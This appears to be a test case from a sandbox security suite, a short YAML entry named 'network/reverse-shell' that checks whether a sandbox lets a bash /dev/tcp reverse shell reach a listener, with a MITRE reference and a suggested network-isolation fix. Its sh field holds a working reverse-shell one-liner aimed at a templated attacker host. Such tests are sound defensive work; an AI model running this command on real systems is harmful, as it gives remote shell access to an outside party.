id: network/reverse-shell
kind: hostile
purpose: Gives a shell to a listener, through bash's /dev/tcp.
severity: critical
references: [T1059.004]
needs: { programs: [bash] }
success: { arrived: attacker-shell }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
sh: |
  in_arena || exit
  attempt
  bash -c 'exec sh <>"/dev/tcp/$1/$2" >&0' bash {{attacker-shell.host}} {{attacker-shell.port}}
